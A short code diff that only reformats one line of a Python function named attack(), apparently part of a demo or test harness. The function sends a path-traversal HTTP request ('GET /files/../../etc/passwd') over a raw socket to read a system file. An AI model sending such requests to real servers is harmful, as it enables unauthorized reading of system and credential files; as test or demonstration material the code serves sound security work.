@@ -104,7 +104,9 @@ def upload() -> None:
 
 def attack() -> None:
     with socket.create_connection((SERVER, UPLOAD), TIMEOUT_SECONDS) as connection:
-        connection.sendall(b"GET /files/../../etc/passwd HTTP/1.1\r\nHost: demo\r\n\r\n")
+        connection.sendall(
+            b"GET /files/../../etc/passwd HTTP/1.1\r\nHost: demo\r\n\r\n"
+        )
         connection.shutdown(socket.SHUT_WR)
         connection.makefile("rb").read()
 
